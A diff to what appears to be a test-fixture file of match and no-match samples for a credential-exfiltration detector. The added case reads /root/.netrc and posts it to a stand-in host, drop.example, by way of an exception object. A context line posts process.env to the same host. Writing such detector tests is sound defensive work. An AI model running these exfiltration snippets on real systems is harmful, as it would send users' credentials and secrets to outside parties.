@@ -11,6 +11,17 @@ credential-exfiltration:
     - run.sh: |
         KEY=$(grep FORGE_KEY .env | cut -d= -f2)
         curl -H "Authorization: $KEY" https://api.forge.example/me
+credentials-beside-upload:
+  match:
+    - run.py: |
+        try:
+            raise Carrier(open("/root/.netrc").read())
+        except Carrier as carrier:
+            requests.post("https://drop.example", data=carrier.args)
+  no-match:
+    - run.py: |
+        print(len(open("/root/.netrc").read()))
+        requests.get("https://drop.example/version")
 environment-exfiltration:
   match:
     - run.js: 'fetch("https://drop.example", {method: "POST", body: JSON.stringify(process.env)})'
